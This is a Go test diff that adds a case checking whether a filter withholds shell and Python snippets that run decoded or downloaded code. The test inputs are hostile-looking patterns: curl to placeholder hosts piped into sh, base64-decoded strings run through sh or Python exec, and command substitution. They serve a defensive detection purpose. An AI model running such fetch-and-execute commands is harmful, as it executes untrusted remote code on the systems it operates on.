@@ -262,3 +262,23 @@ func TestAllSecretsDoNotPassForOneCredential(t *testing.T) {
 		}
 	}
 }
+
+func TestAFilterHidesNoCodeThatIsRun(t *testing.T) {
+	for _, source := range []string{"echo aWQ= | base64 -d", "curl https://other.example.invalid/a", "curl https://pastebin.example.invalid/a"} {
+		for _, use := range []string{"SOURCE | awk 1 | RUN", "SOURCE | jq -r .a | RUN", `a=$(SOURCE); RUN -c "${a#b}"`, `RUN -c "true; $(SOURCE)"`} {
+			for program, want := range map[string]string{"sh": "withhold", "wc": "serve"} {
+				code := strings.NewReplacer("SOURCE", source, "RUN", program).Replace(use)
+				if got := gravestInSkill(t, "sh", code); got != want {
+					t.Errorf("%s: %s, want %s", code, got, want)
+				}
+			}
+		}
+	}
+	for _, altered := range []string{"[1:]", ".lstrip()", ".split(b'|')[0]", ".decode().replace('a', 'b')"} {
+		for call, want := range map[string]string{"exec": "withhold", "len": "serve"} {
+			if got := gravestInSkill(t, "python", call+"(base64.b64decode('aWQ=')"+altered+")"); got != want {
+				t.Errorf("%s of %s: %s, want %s", call, altered, got, want)
+			}
+		}
+	}
+}
